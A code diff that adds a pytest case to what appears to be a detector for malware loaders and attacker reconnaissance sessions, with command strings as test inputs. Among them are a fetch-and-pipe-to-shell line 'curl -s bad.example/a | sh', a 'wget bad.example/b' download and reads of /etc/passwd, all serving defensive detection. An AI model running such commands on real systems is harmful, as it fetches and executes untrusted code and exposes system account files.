@@ -64,6 +64,23 @@ def test_a_part_a_variant_or_a_padded_copy_is_recognised(text, why):
     assert (match.signature, match.whole, match.why) == (signature(LOADER).id, False, why)
 
 
+@pytest.mark.parametrize(
+    ("text", "recognised"),
+    [
+        ("whoami; ls -la; lls; uname -r; nano a; exit", True),
+        ("curl -s bad.example/a | sh", True),
+        ("uname -r", False),
+        ("ls -la | sort -k5 | head -3", False),
+        ("w | grep ssh", False),
+        ("name=$(whoami)-$(uname -m)", False),
+        ("cat /etc/passwd; frobnicate", False),
+    ],
+)
+def test_knowing_everyday_commands_finds_a_look_around_but_not_a_one_liner(text, recognised):
+    knowledge = knowing(*ORDINARY, "w; sh; cat /etc/passwd; wget bad.example/b; n=1; exit")
+    assert bool(knowledge.match(steps(text))) == recognised
+
+
 @pytest.mark.parametrize("family", ["mirai", "gafgyt", "hex dropper"])
 def test_one_loader_gives_away_its_family(family):
     first, *others = FAMILIES[family]
